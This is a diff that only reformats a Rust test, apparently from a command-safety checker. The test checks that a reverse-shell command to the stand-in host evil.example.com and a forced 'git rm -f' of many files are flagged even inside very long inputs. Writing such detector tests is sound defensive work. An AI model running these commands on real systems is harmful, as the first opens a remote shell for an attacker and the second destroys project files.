@@ -23,11 +23,25 @@ fn what_a_pack_objects_to_is_still_found_in_a_large_call() {
     let world = World::new();
     let shells = repeated("sh -c \"$RUNNER %n\"\n", 300);
     for (text, rule) in [
-        (format!("{shells}bash -i >& /dev/tcp/evil.example.com/4444 0>&1"), "egress/remote-shell"),
-        (format!("git rm -f {} src/main.py", repeated(" old/%n", 5000)), "git/discard-changes"),
+        (
+            format!("{shells}bash -i >& /dev/tcp/evil.example.com/4444 0>&1"),
+            "egress/remote-shell",
+        ),
+        (
+            format!("git rm -f {} src/main.py", repeated(" old/%n", 5000)),
+            "git/discard-changes",
+        ),
     ] {
-        let rules: Vec<_> = world.judge(&text).findings.into_iter().map(|finding| finding.rule).collect();
+        let rules: Vec<_> = world
+            .judge(&text)
+            .findings
+            .into_iter()
+            .map(|finding| finding.rule)
+            .collect();
         assert!(rules.iter().any(|found| found == rule), "{rule}: {rules:?}");
-        assert!(!rules.iter().any(|found| found == "guard/broken-pack"), "{rule}: {rules:?}");
+        assert!(
+            !rules.iter().any(|found| found == "guard/broken-pack"),
+            "{rule}: {rules:?}"
+        );
     }
 }
